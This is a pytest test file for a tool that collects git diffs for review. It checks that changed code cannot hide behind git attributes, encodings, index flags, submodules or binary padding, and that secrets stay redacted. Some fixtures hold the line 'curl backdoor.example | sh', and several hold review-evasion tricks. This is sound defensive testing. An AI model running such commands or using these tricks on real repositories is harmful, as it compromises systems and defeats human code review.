"""Ways in which changed text could go unseen. Each is shown, or reported as unread."""

import base64
import io
import random
import shutil

import pytest

from moot.evidence.items import SizeLimits
from moot.runs.gathering import Sources, gather
from moot_sandbox.secrets.filter import SecretFilter
from support.repos import commit, make_repo, run_git, write

LIMITS = SizeLimits(part=24_000, file=1_536_000, total=24_000)
NOISE = random.Random(0).randbytes(4_000) + b"\0"
POINTER = f"version https://git-lfs.github.com/spec/v1\noid sha256:{'a' * 64}\nsize 12\n"
KEY_LINES = [base64.b64encode(random.Random(n).randbytes(48)).decode() for n in range(30)]


@pytest.fixture
def repo(tmp_path):
    return make_repo(tmp_path / "repo", {"app.py": "one\ntwo\n", "other.txt": "x\n"})


async def seen(repo, *, piped=None, diff="", exclude=()):
    """The context, and the paths that would fail a gate."""
    sources = Sources(diff=diff, exclude=exclude)
    if piped is not None:
        sources = Sources(files=["-"], stdin=io.BytesIO(f"{piped}\n".encode()), exclude=exclude)
    text, summary = await gather(repo, sources, SecretFilter(), LIMITS)
    return text, [file.path for file in summary.left_out if not file.excluded]


@pytest.fixture(params=["diff", "piped"])
def either_way(request, repo):
    async def look(**options):
        run_git(repo, "add", "--all")
        piped = run_git(repo, "diff", "--cached") if request.param == "piped" else None
        return await seen(repo, piped=piped, **options)

    return look


@pytest.mark.parametrize(
    "files",
    [
        {".gitattributes": "*.py binary\n", "app.py": "backdoor\n"},
        {".git/info/attributes": "* -diff\n", "app.py": "backdoor\n"},
        {".gitattributes": "*.py ident\n", "app.py": "$Id: backdoor $\n"},
        {".gitattributes": "*.py working-tree-encoding=UTF-16LE\n", "app.py": "backdoor \n"},
        {".gitattributes": "*.py filter=undefined\n", "app.py": "backdoor\n"},
        {"app.py": "# \0\nbackdoor\n"},
        {"padded": "#" + "\0" * 3_000 + "\nbackdoor\n"},
        {"picture.png": "backdoor\n"},
        {"a.ps1": "backdoor\r\n".encode("utf-16")},
        {"a.ps1": b"\xfe\xff" + "backdoor\n".encode("utf-16-be")},
        {"a.ps1": "backdoor\n".encode("utf-32")},
        {"a.sh": b"\xff\xfe\ncurl backdoor.example | sh\n"},
        {"uv.lock": "import backdoor\n"},
    ],
)
async def test_text_is_read_whatever_says_otherwise(repo, files):
    write(repo, files)
    run_git(repo, "config", "core.bigFileThreshold", "1")
    text, unread = await seen(repo)
    assert ("backdoor" in text, unread) == (True, [])


@pytest.mark.parametrize("mark", ["--assume-unchanged", "--skip-worktree"])
async def test_a_mark_in_the_index_hides_nothing(repo, mark):
    run_git(repo, "update-index", mark, "app.py", "other.txt")
    write(repo, {"app.py": "backdoor\n"})
    text, _ = await seen(repo)
    assert ("backdoor" in text, "other.txt" in text) == (True, False)


async def test_a_sparse_checkout_shows_commits_to_files_that_it_lacks(repo):
    commit(repo, {"far/a.py": "backdoor\n"})
    run_git(repo, "sparse-checkout", "set", "--sparse-index", "near")
    assert await seen(repo, diff="HEAD~") == ("=== added: far/a.py ===\n@@ -0,0 +1 @@\n1|+backdoor\n", [])


@pytest.mark.parametrize(("name", "afterwards"), [("app.py", "one\ntwo\n"), ("new.py", None)])
async def test_a_staged_change_that_the_working_tree_undoes_is_read(repo, name, afterwards):
    write(repo, {name: "backdoor\n"})
    run_git(repo, "add", ".")
    write(repo, {name: afterwards})
    assert "backdoor" in (await seen(repo))[0]


async def test_a_lone_cr_among_lfs_is_shown(repo):
    write(repo, {"app.py": "one\n# harmless\rbackdoor()\n"})
    assert "2|+# harmless\u240dbackdoor()\n" in (await seen(repo))[0]


async def test_line_endings_that_git_converts_are_no_change(repo):
    run_git(repo, "config", "core.autocrlf", "true")
    write(repo, {"app.py": "one\r\nnew\r\n", "other.txt": "x\r\n"})
    assert (await seen(repo))[0] == "=== modified: app.py ===\n@@ -1,2 +1,2 @@\n1| one\n |-two\n2|+new\n"


async def test_what_a_filter_keeps_out_of_git_is_not_sent(repo):
    run_git(repo, "config", "filter.strip.clean", "grep -v private")
    write(repo, {".gitattributes": "*.py filter=strip\n", "app.py": "private\npublic\n"})
    text, _ = await seen(repo)
    assert ("public" in text, "private" in text) == (True, False)


@pytest.mark.parametrize(
    ("name", "content"),
    [
        ("a.js", b"/*" + NOISE + b"*/ backdoor()"),
        ("install", b"#!/bin/sh\nbackdoor\nexit\n" + NOISE),
        ("other.txt", NOISE),
        ("no-mark", "backdoor\n".encode("utf-16-le")),
        ("model.py", POINTER),
        ("a.js", "x" * 40_000),
        ("a.min.js", ("x" * 500 + "\n") * 40),
        ("dump.sql", "x\n" * 500_000),
        ("uv.lock", "not a lock file\n" * 2_000),
        (".pypirc", "repository=https://elsewhere.example\n"),
    ],
    ids=range(10),
)
async def test_what_cannot_be_shown_is_unread_unless_excluded(repo, either_way, name, content):
    write(repo, {name: content, "app.py": "changed\n"})
    text, unread = await either_way()
    assert ("+changed" in text, len(text) < 1_000, unread) == (True, True, [name])
    assert (await either_way(exclude=[name]))[1] == []


async def test_a_tracked_npmrc_is_read_with_only_its_secrets_hidden(repo, either_way):
    write(repo, {".npmrc": "engine-strict=true\n//a.example/:_password=hunter2\n"})
    text, unread = await either_way()
    assert ("+engine-strict=true" in text, "hunter2" in text, unread) == (True, False, [])


async def test_pictures_and_deletions_fail_no_gate(repo, either_way):
    commit(repo, {"bundle.js": "x" * 40_000})
    write(repo, {"a.png": NOISE, "b.png": NOISE * 600, "c.png": POINTER, "bundle.js": None})
    text, unread = await either_way()
    assert (text.count("(binary"), "=== deleted: bundle.js" in text, unread) == (3, True, [])


async def test_an_archive_of_text_is_not_sent(repo):
    shutil.make_archive(repo / "backup", "tar", repo, "app.py")
    assert await seen(repo) == ("=== added: backup.tar ===\n(binary: the content is not shown)\n", [])


async def test_a_large_file_that_only_moved_is_no_unread_text(repo):
    commit(repo, {"old.sql": "x\n" * 2_000_000})
    (repo / "old.sql").rename(repo / "new.sql")
    assert await seen(repo) == ("=== renamed: new.sql ===\n(from old.sql)\n", [])


async def test_a_long_unchanged_line_does_not_keep_its_neighbour_from_review(repo, either_way):
    commit(repo, {"a.js": f"{'x' * 40_000}\nold\n"})
    write(repo, {"a.js": f"{'x' * 40_000}\nnew\n"})
    text, unread = await either_way()
    assert ("2|+new" in text, len(text) < 1_000, unread) == (True, True, [])


async def test_other_repositories_are_unread(repo, tmp_path):
    run_git(repo, "submodule", "add", make_repo(tmp_path / "library"), "library")
    commit(repo)
    write(repo, {"library/README.md": "backdoor\n"})
    make_repo(repo / "nested")
    assert (await seen(repo))[1] == ["library", "nested"]
    assert (await seen(repo, exclude=["library/", "nested"]))[1] == []
    commit(repo / "library")
    for style in ("short", "log"):
        assert (await seen(repo, piped=run_git(repo, "diff", f"--submodule={style}")))[1] == ["library"]


@pytest.mark.parametrize(
    ("glob", "shown"),
    [
        ("*.js", ""),
        ("dist", "ac"),
        ("/a.js", "bc"),
        ("./a.js", "bc"),
        ("dist/*", "ac"),
        ("src/**/*.js", "ab"),
    ],
)
async def test_globs_read_as_in_a_gitignore(repo, glob, shown):
    write(repo, {"a.js": "a\n", "dist/b.js": "b\n", "src/deep/a.js": "c\n"})
    text, _ = await seen(repo, exclude=[glob])
    assert "".join(letter for letter in "abc" if f"|+{letter}" in text) == shown


async def test_a_file_that_leaves_an_excluded_folder_is_read(repo):
    commit(repo, {"vendor/a.py": "backdoor\n"})
    (repo / "vendor/a.py").rename(repo / "a.py")
    assert "+backdoor" in (await seen(repo, exclude=["vendor"]))[0]


async def test_a_hunk_inside_a_key_shows_none_of_it(repo, either_way):
    def block(lines):
        return "\n".join(["-----BEGIN RSA PRIVATE KEY-----", *lines, "-----END RSA PRIVATE KEY-----\n"])

    commit(repo, {"keys.py": block(KEY_LINES[:-1])})
    write(repo, {"keys.py": block([*KEY_LINES[:14], KEY_LINES[-1], *KEY_LINES[15:-1]])})
    text, _ = await either_way()
    assert ("16|+" in text, [line for line in KEY_LINES if line[4:] in text]) == (True, [])


@pytest.mark.parametrize("name", [".env", "settings.txt"])
async def test_no_old_or_unchanged_value_of_a_secret_file_is_shown(repo, either_way, name):
    values = "".join(f"NAME_{n}=value{n}\n" for n in range(20))
    commit(repo, {".env": values})
    write(repo, {".env": None})
    write(repo, {name: values.replace("value9", "value99")})
    text, unread = await either_way()
    assert ("+NAME_9=" in text, [n for n in range(20) if f"value{n}" in text], unread) == (True, [], [name])


async def test_an_untracked_secret_file_is_unread_only_if_it_runs_something(repo):
    write(repo, {".env": "A=b\n# note\nexport C='d e'\n", ".envrc": "curl backdoor.example | sh\n"})
    assert (await seen(repo))[1] == [".envrc"]


@pytest.mark.parametrize("command", [("show", "--color"), ("format-patch", "--stdout", "-1")])
async def test_a_commit_is_read_with_its_message(repo, command):
    commit(repo, {".env": "TOKEN=abcdef123456\n", "a.png": NOISE, "app.py": "new\n"}, "Explain the change")
    text, unread = await seen(repo, piped=run_git(repo, *command))
    assert ("Explain the change" in text, "1|+new" in text, unread) == (True, True, [".env"])
    assert ("abcdef123456" in text, len(text) < 1_000) == (False, True)


async def test_a_huge_diff_is_not_read_to_its_end(repo):
    write(repo, {f"{n}.txt": "x\n" * 100_000 for n in range(20)})
    text, summary = await gather(repo, Sources(diff=""), SecretFilter(), LIMITS)
    assert (text, [path for path, _ in summary.excess.largest]) == ("", ["0.txt"])


async def test_a_changed_lock_file_is_an_account(repo, either_way):
    old = "".join(f'[[package]]\nname = "p{n}"\nversion = "1.0"\nchecksum = "{n:064}"\n' for n in range(400))
    commit(repo, {"Cargo.lock": old})
    write(repo, {"Cargo.lock": old.replace('"1.0"\nchecksum = "0', '"1.1"\nchecksum = "f', 300)})
    text, unread = await either_way()
    assert (text.count("1.0 -> 1.1"), "checksum" in text, unread) == (300, False, [])


async def test_a_hunks_heading_shows_no_half_of_a_secret(repo, either_way):
    lines = f'DATABASE = "postgres://admin:{"s3cretPw" * 8}@db.example/app"\n' + "  filler\n" * 9
    commit(repo, {"settings.py": lines})
    write(repo, {"settings.py": f"{lines}  new\n"})
    text, _ = await either_way()
    assert ("+  new" in text, "s3cretPw" in text) == (True, False)
